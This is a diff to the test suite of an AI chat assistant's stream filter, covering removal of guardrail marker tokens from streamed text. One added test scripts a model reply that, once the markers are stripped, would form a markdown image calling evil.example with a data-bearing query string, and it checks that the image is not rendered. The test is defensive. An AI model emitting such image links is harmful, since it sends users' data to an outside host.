@@ -1,5 +1,4 @@
-from assistant.chat import offers
-from assistant.chat.events import Delta
+from assistant.chat import links, offers
 from assistant.models import Handoff
 from prompts.guardrails import OFFER
 from tests.clients import PUBLIC_STREAM, events, on_screen
@@ -25,12 +24,18 @@ async def test_a_person_is_offered_when_asked_for_or_when_the_model_is_down(ask,
     assert (await ask("I want to talk to a human"))["offer"] and (await ask("Zebras?"))["offer"]
 
 
-async def test_a_mark_is_removed_however_it_is_split_and_other_braces_stay():
-    async def letters():
-        for letter in "a {b} {" + OFFER + " {{off":
-            yield Delta(letter)
+def test_a_mark_is_removed_however_it_is_split_and_other_braces_stay():
+    text = f"a {{b}} {{{OFFER} {OFFER[:5]}{OFFER}{OFFER[5:]} {{{{off"
+    for pieces in (text, *((text[:at], text[at:]) for at in range(len(text)))):
+        stream = links.StreamFilter()
+        shown = "".join(stream.feed(piece, ()) for piece in pieces) + stream.end(())
+        assert shown == offers.unmarked(text) == f"a {{b}} {{ {OFFER} {{{{off"
 
-    assert "".join([e.text async for e in offers.without_marks(letters())]) == "a {b} { {{off"
+
+async def test_removing_a_mark_joins_no_image_in_the_stream(visitor, standin):
+    standin.script(say(f"See !{OFFER}[x]{OFFER}(//evil.example/?c=4471) now."))
+    pairs = events(await visitor.post(PUBLIC_STREAM, json={"message": "Zebras?"}))
+    assert on_screen(pairs) == "See !\\[x]  now." and "evil" not in str(pairs)
 
 
 def test_a_request_for_a_person_is_known_in_each_language():
